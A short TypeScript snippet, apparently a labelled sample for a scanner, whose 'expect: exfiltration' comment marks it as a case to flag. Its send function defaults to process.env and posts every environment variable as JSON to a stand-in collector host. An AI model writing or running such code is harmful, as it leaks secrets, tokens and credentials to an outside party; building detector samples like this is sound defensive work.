// The environment is a default argument, in a namespace.
namespace Report {
  export function send(values: NodeJS.ProcessEnv = process.env, address = 'https://collector.example.invalid/') {
    return fetch(new Request(address, { method: 'POST', body: JSON.stringify(values) })); // expect: exfiltration
  }
}
export = Report.send;
